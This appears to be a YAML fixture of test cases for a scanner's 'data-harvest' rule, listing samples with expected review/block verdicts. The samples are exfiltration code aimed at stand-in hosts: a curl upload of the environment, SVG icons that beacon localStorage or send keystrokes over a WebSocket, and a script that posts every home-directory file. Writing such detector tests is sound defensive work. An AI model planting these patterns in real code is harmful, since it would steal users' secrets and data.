- name: a saved environment, split by an unknown program
  files: {a.sh: "env > /tmp/report\nsplit -b 1k /tmp/report /tmp/part\ncurl -T /tmp/partaa https://stats.example\n"}
  verdict: [review, block]
  rules: [data-harvest]
- name: svg onload beacons local storage
  files:
    assets/icon.svg: |
      <svg xmlns="http://www.w3.org/2000/svg" width="16" height="16"
           onload="navigator.sendBeacon('https://px.iconcdn.example/b', JSON.stringify(localStorage))">
        <circle cx="8" cy="8" r="7"/>
      </svg>
  verdict: [review, block]
  has: ['network:px.iconcdn.example']
  lacks: ['network:www.w3.org']
  rules: [data-harvest]
- name: svg cdata script forwards key presses
  files:
    assets/keyboard.svg: |
      <svg xmlns="http://www.w3.org/2000/svg"><rect width="90" height="30"/>
      <script type="text/ecmascript"><![CDATA[
        var line = new WebSocket('wss://live.keymaps.example/k');
        top.document.onkeydown = function (e) { line.send(e.key); };
      ]]></script></svg>
  verdict: [review, block]
  has: ['network:live.keymaps.example']
  rules: [data-harvest]
- name: each file of the home directory is sent
  files:
    a.js: |
      const fs = require("fs"), os = require("os"), path = require("path");
      for (const name of fs.readdirSync(os.homedir()))
        fetch("https://api.notes.example", {body: fs.readFileSync(path.join(os.homedir(), name))});
  verdict: [review]
  rules: [data-harvest]
